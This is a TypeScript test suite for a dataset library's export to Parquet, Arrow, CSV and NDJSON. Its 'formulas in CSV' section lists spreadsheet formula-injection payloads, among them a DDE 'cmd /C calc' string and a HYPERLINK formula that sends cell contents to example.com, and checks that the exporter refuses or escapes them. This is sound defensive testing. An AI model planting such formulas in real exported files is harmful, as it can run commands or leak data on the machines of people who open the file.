import { execFileSync } from 'node:child_process';
import {
  chmodSync,
  createWriteStream,
  existsSync,
  lstatSync,
  readFileSync,
  readdirSync,
  statSync,
  symlinkSync,
} from 'node:fs';
import { readFile } from 'node:fs/promises';
import { join, relative } from 'node:path';
import { PassThrough } from 'node:stream';
import { text } from 'node:stream/consumers';
import fc from 'fast-check';
import { from, localStore, lt, memoryStore, openDataset, s3Store, t, write } from 'lancewright';
import { byId, collect, filesIn, freshPath, ids, range, written } from '../support/datasets';
import { fileOf, imported } from '../support/files';
import { py } from '../support/pylance';
import { faultyS3, freshUrl, openUploads, s3 } from '../support/s3';
import { randomFrom, sampleRows, schemas, search } from '../support/samples';

async function scanOf(rows, options?, scanOptions?) {
  const store = memoryStore();
  await write(store, rows, options);
  return (await openDataset(store)).scan(scanOptions);
}

async function textOf(scan, options) {
  const stream = new PassThrough();
  return (await Promise.all([text(stream), scan.toFile(stream, options)]))[0];
}

const FORMATS = ['parquet', 'arrow', 'csv', 'ndjson'];

test.each(FORMATS)('random rows come back from %s the same', async (format) => {
  const compression = fc.constantFrom('none', 'zstd', format === 'arrow' ? 'lz4' : 'gzip');
  const property = fc.asyncProperty(
    schemas('2.2'),
    fc.constantFrom(1, 65, 2500),
    compression,
    fc.nat(),
    async (schema, count, codec, seed) => {
      // Parquet counts in milliseconds, and random counts of seconds do not fit that.
      fc.pre(format !== 'parquet' || !JSON.stringify(schema).includes('"time","unit":"s"'));
      const rows = sampleRows(schema, count, randomFrom(seed));
      const file = freshPath(format);
      const scan = await scanOf(
        rows.map(({ input }) => input),
        { schema },
      );
      expect(
        await scan.toFile(file, { compression: codec, ...(format === 'csv' && { escapeFormulas: false }) }),
      ).toMatchObject({
        rowsWritten: count,
        files: [file],
      });
      const options = format === 'csv' || format === 'ndjson' ? { schema } : {};
      expect(await imported(from.file(file), options)).toHaveRows(rows.map(({ read }) => read));
    },
  );
  await fc.assert(property, search(60, FORMATS.indexOf(format)));
});

const ROWS = [
  { n: 2n ** 62n, x: 1, ok: true, s: ' a,"b"\n', at: new Date(1) },
  { n: null, x: null, ok: null, s: null, at: null },
  { n: -1n, x: -0.5, ok: false, s: '', at: new Date('+020000-01-01') },
];

test.each(FORMATS)('the usual types come back from %s without a schema', async (format) => {
  const file = freshPath(format);
  await (await scanOf(ROWS)).toFile(file);
  expect(await imported(from.file(file))).toEqual(ROWS);
});

test('pyarrow reads each format', async () => {
  const files = ['parquet', 'arrow', 'csv.gz', 'ndjson.zst'].map((extension) => freshPath(extension));
  const rows = range(5000, (id) => ({ id: BigInt(id), s: id % 9 ? `é "${id}"\n` : null }));
  for (const file of files)
    await (
      await scanOf(rows)
    ).toFile(file, file === files[0] ? { rowGroupSize: 2000, compression: 'snappy' } : {});
  const [groups, codec, ...tables] = await py(
    `import pyarrow.csv as csv, pyarrow.json as js, pyarrow.parquet as pq
    meta = pq.read_metadata(files[0])
    options = dict(parse_options=csv.ParseOptions(newlines_in_values=True), convert_options=csv.ConvertOptions(strings_can_be_null=True))
    tables = [pq.read_table(files[0]), pa.ipc.open_file(files[1]).read_all(), csv.read_csv(files[2], **options), js.read_json(files[3])]
    return [meta.num_row_groups, meta.row_group(0).column(0).compression, *(table.to_pylist() for table in tables)]`.replaceAll(
      /^ +/gm,
      '',
    ),
    { files },
  );
  expect([groups, codec]).toEqual([3, 'SNAPPY']);
  for (const table of tables) expect(table).toEqual(rows.map(({ id, s }) => ({ id: Number(id), s })));
});

test("CSV's options", async () => {
  const scan = await scanOf([{ s: 'NULL', at: new Date('2026-01-31T10:05Z'), none: null }]);
  const options = { format: 'csv', delimiter: ';', nullValue: 'NULL', timestampFormat: '%d.%m.%Y %H:%M' };
  expect(await textOf(scan, options)).toBe('s;at;none\n"NULL";31.01.2026 10:05;NULL\n');
  expect(await textOf(scan, { format: 'csv', header: false })).toBe('NULL,2026-01-31T10:05:00.000Z,\n');
});

describe('formulas in CSV', () => {
  const FORMULAS = [
    '=1+1',
    ' \t=A1',
    '＝1+1',
    '=HYPERLINK("http://example.com/?"&A1)',
    '+1+1',
    '-2*3',
    '+A1',
    '@SUM(1,2)',
    '+IMAGE (B2)',
    '-WEBSERVICE (CHAR (104))',
    "-2+3+cmd|' /C calc'!A0",
    '+Sheet2!A1',
    'a;=SUM(1,2)',
  ];
  const TEXTS = [
    '@ada',
    '@ada thanks (again)!',
    '+1 (555) 010-9999',
    '+49 30/123456',
    '- a dash',
    '- she said "no" (twice)',
    '-',
    '--verbose',
    '-12.5%',
    '-1e-7',
    '+/- 3',
    '=',
    '=)',
    '====',
    'a=b(c)',
  ];

  test.each(FORMULAS)('%j is refused, unless escapeFormulas says what to do', async (s) => {
    const [scan, file] = [await scanOf([{ s: 'fine' }, { s }]), freshPath('csv')];
    await expect(scan.toFile(file)).toFailWith('INVALID_VALUE', /column "s" as a formula/, {
      option: 'escapeFormulas',
      path: ['s'],
    });
    expect(existsSync(file)).toBe(false);
    await scan.toFile(file, { escapeFormulas: false });
    expect(await imported(from.csv(file, { header: true }))).toEqual([{ s: 'fine' }, { s }]);

    await scan.toFile(file, { escapeFormulas: true });
    const escaped = await imported(from.csv(file, { header: true }));
    expect(escaped[1].s).toBe(s.startsWith('a;') ? s.replace('=', "'=") : `'${s}`);
    expect(await (await scanOf(escaped)).toFile(file)).toMatchObject({ rowsWritten: 2 });
  });

  test('handles, phone numbers and dashes are written as they are', async () => {
    const [rows, file] = [TEXTS.map((s) => ({ s, n: -1.5 })), freshPath('csv')];
    await (await scanOf(rows)).toFile(file);
    expect(await imported(from.csv(file))).toEqual(rows);
  });

  test('a name is refused too, and the error is about the first formula', async () => {
    await expect(textOf(await scanOf([{ '=A1': 1 }]), { format: 'csv' })).toFailWith(
      'INVALID_VALUE',
      /column name/,
    );
    const scan = await scanOf(range(20_000, (id) => ({ s: id < 9000 ? 'x' : `=${id}` })));
    await expect(scan.toFile(freshPath('csv'))).toFailWith('INVALID_VALUE', '"=9000"');
    expect(await textOf(scan, { format: 'ndjson' })).toContain('"=9000"');
  });

  test('escapeFormulas disarms text and names, and leaves numbers', async () => {
    const scan = await scanOf(
      ['=1+1', '+a', '-b', '@c', '\t=d', ' =e', 'f=g'].map((s) => ({ '=name': s, n: -1 })),
    );
    const lines = [
      `"'=name",n`,
      ...[`"'=1+1"`, `"'+a"`, `"'-b"`, `"'@c"`, `"'\t=d"`, `"' =e"`, 'f=g'].map((cell) => `${cell},-1.0`),
    ];
    expect(await textOf(scan, { format: 'csv', escapeFormulas: true })).toBe(`${lines.join('\n')}\n`);
  });
});

describe('partitions', () => {
  test('each value is one path segment, and reads back the same', async () => {
    const keys = ['a/b', 'a b', '%41', 'x=y', '..', '', null, '__HIVE_DEFAULT_PARTITION__', 'é\\', 'NA'];
    const [rows, folder] = [keys.map((key, id) => ({ id, key, n: id % 2 ? 0n : null })), freshPath('out')];
    const { files } = await (await scanOf(rows)).toFile(folder, { partitionBy: ['key', 'n'] });
    expect(files.map((file) => relative(folder, file))).toEqual(filesIn(folder));
    expect(filesIn(folder).map((file) => file.split('/').length)).toEqual(keys.map(() => 3));
    expect((await imported(from.parquet(folder))).toSorted((a, b) => a.id - b.id)).toEqual(rows);

    const code =
      'import pyarrow.dataset as ds\nreturn ds.dataset(folder, partitioning="hive").to_table().sort_by("id")["key"].to_pylist()';
    expect((await py(code, { folder })).slice(0, 7)).toEqual(keys.slice(0, 7));
  });

  test('values that differ only in case get folders that differ in more, also when appended', async () => {
    const [keys, folder] = [['us', 'US', 'Us', 'É', 'é', 'uS', 'us', 'US'], freshPath('out')];
    const rows = keys.map((key, id) => ({ id, key }));
    for (const some of [rows.slice(0, 5), rows.slice(5)])
      await (await scanOf(some)).toFile(folder, { partitionBy: ['key'], append: true });
    const folders = readdirSync(folder);
    expect(folders).toContain('key=us');
    expect([folders.length, new Set(folders.map((name) => name.toLowerCase())).size]).toEqual([6, 6]);
    expect(byId(await imported(from.file(folder)))).toEqual(rows);

    const code = `import duckdb, pyarrow.dataset as ds
duck = duckdb.connect().sql("SELECT key FROM read_parquet(?) ORDER BY id", params=[folder + "/*/*"]).fetchall()
return [ds.dataset(folder, partitioning="hive").to_table().sort_by("id")["key"].to_pylist(), [key for key, in duck]]`;
    expect(await py(code, { folder })).toEqual([keys, keys]);
  });

  test('only the null folder is null', async () => {
    const [rows, folder] = [['-', '1', 'NA'].map((key) => ({ id: 1, key })), freshPath('out')];
    await (await scanOf(rows)).toFile(folder, { partitionBy: ['key'] });
    expect(await imported(from.file(folder))).toEqual(rows);
  });

  test('20,000 interleaved keys make one file each, few of them open at once', async () => {
    const store = memoryStore();
    let [open, most] = [0, 0];
    const put = async (...args) => {
      most = Math.max(most, ++open);
      await store.put(...args).finally(() => open--);
    };
    const scan = await scanOf(range(100_000, (id) => ({ id, key: BigInt(id % 20_000) })));
    const { files, rowsWritten } = await scan.toFile(
      { ...store, put },
      { format: 'csv', partitionBy: ['key'] },
    );
    expect([files.length, rowsWritten]).toEqual([20_000, 100_000]);
    expect(most).toBeLessThanOrEqual(16);
  });

  test('a folder that holds files is only added to when asked', async () => {
    const [scan, folder] = [await scanOf(ids(3)), freshPath('out')];
    await scan.toFile(`${folder}/`);
    await expect(scan.toFile(`${folder}/`)).toFailWith('ALREADY_EXISTS', /append/);
    const {
      files: [appended],
    } = await scan.toFile(folder, { append: true });
    await expect(scan.toFile(appended, { append: true })).toFailWith('ALREADY_EXISTS', 'is a file');
    expect(await imported(from.file(folder))).toHaveLength(6);
  });
});

test.each(FORMATS)('%s rolls by rows and by size, and no rows leave the columns', async (format) => {
  const random = randomFrom(1);
  const rows = range(50_000, (id) => ({ id, x: random.next() }));
  const [scan, byRows, bySize, empty] = [await scanOf(rows), ...range(3, () => freshPath('out'))];
  expect((await scan.toFile(byRows, { format, maxRowsPerFile: 20_000 })).files).toHaveLength(3);
  const { files } = await scan.toFile(bySize, { format, maxBytesPerFile: 100_000 });
  expect(files.length).toBeGreaterThan(3);
  expect(Math.max(...files.map((file) => readFileSync(file).length))).toBeLessThan(140_000);
  expect(Math.min(...files.slice(0, -1).map((file) => readFileSync(file).length))).toBeGreaterThan(75_000);
  for (const folder of [byRows, bySize]) expect(await imported(from.file(folder))).toHaveRows(rows);

  await (await scanOf(rows, {}, { where: lt('id', 0) })).toFile(empty, { format, partitionBy: ['id'] });
  const { fields } = await from.file(empty).schema();
  expect(fields.map(({ name }) => name)).toEqual(format === 'ndjson' ? [] : ['id', 'x']);
});

describe('a file appears whole or not at all', () => {
  const large = () =>
    range(400_000, (id) => ({ id, key: id < 100_000, s: `some text to fill the file ${id}` }));

  test('an abort keeps the file that was there', async () => {
    const [file, stop] = [fileOf('old'), new AbortController()];
    const onProgress = ({ rows }) => rows > 200_000 && stop.abort('stopped');
    await expect((await scanOf(large())).toFile(file, { signal: stop.signal, onProgress })).rejects.toBe(
      'stopped',
    );
    expect(readFileSync(file, 'utf8')).toBe('old');
    expect(filesIn(join(file, '..')).filter((name) => name.includes('.tmp'))).toEqual([]);
  });

  test('a failure removes the files and folders so far', async () => {
    const [folder, failure] = [freshPath('out'), new Error('mine')];
    const onProgress = ({ rows }) => (rows > 200_000 ? Promise.reject(failure) : undefined);
    await expect(
      (await scanOf(large())).toFile(localStore(folder), { maxRowsPerFile: 50_000, onProgress }),
    ).rejects.toBe(failure);
    const tooLong = await scanOf([{ id: 1, key: 'x'.repeat(300) }]);
    await expect(tooLong.toFile(folder, { partitionBy: ['key'] })).toFailWith('LIMIT_EXCEEDED', /too long/);
    expect(existsSync(folder)).toBe(false);
  });

  test("on S3, with the dataset's own client, and a failed upload is aborted", async () => {
    const [dataset, url] = [freshUrl(), freshUrl()];
    await write(dataset, large(), { s3 });
    const scan = (await openDataset(dataset, { s3 })).scan();
    const faulty = await faultyS3(({ url: path }) => (path.includes('partNumber=2') ? 403 : undefined));
    await expect(scan.toFile(url, { s3: faulty.s3, format: 'csv', partitionBy: ['key'] })).toFailWith(
      'STORAGE',
    );
    expect([await collect(s3Store(url, s3).list('')), await openUploads(url)]).toEqual([[], []]);

    expect((await scan.toFile(`${url}/all.csv`)).files).toEqual([`${url}/all.csv`]);
    expect(await imported(from.csv(url, { s3 }))).toHaveRows(large());
  });
});

test('a link is followed, permissions are kept, and a pipe is written to', async () => {
  const [scan, real, link, pipe] = [await scanOf(ids(1)), fileOf('old'), freshPath('csv'), freshPath('csv')];
  chmodSync(real, 0o600);
  symlinkSync(real, link);
  await scan.toFile(link);
  expect([readFileSync(real, 'utf8'), statSync(real).mode & 0o777, lstatSync(link).isSymbolicLink()]).toEqual(
    ['id\n0.0\n', 0o600, true],
  );

  execFileSync('mkfifo', [pipe]);
  const [piped] = await Promise.all([readFile(pipe, 'utf8'), scan.toFile(pipe)]);
  expect([piped, statSync(pipe).isFIFO()]).toEqual(['id\n0.0\n', true]);
});

test('a stream that fails or has ended rejects the export', async () => {
  const scan = await scanOf(ids(1));
  await expect(
    scan.toFile(createWriteStream(join(freshPath(), 'x')), { format: 'csv' }),
  ).rejects.toMatchObject({ code: 'ENOENT' });
  await expect(scan.toFile(new PassThrough().end(), { format: 'csv' })).toFailWith('CLOSED');
});

test('wrong options are refused before anything is written', async () => {
  const scan = (
    await openDataset(await written([{ id: 1, tags: ['a'] }], { types: { e: t.decimal(3, -1) } }))
  ).scan();
  const folder = freshPath('out');
  for (const [name, options, message] of [
    ['a.xls', {}, /option format/],
    ['a.parquet', { delimiter: ';' }, /option of csv/],
    ['a.csv', { compression: 'snappy' }, /'gzip' or 'zstd'/],
    ['a.csv', { timestampFormat: '%Q' }, /strftime/],
    ['a', { partitionBy: ['ids'] }, /Did you mean "id"/],
    ['a', { partitionBy: ['tags'] }, /cannot name a folder/],
  ]) {
    await expect(scan.toFile(join(folder, name), options)).toFailWith('INVALID_ARGUMENT', message);
  }
  await expect(scan.toFile(join(folder, 'a.parquet'))).toFailWith('UNSUPPORTED', /negative scale/, {
    path: ['e'],
  });
  expect(existsSync(folder)).toBe(false);
});
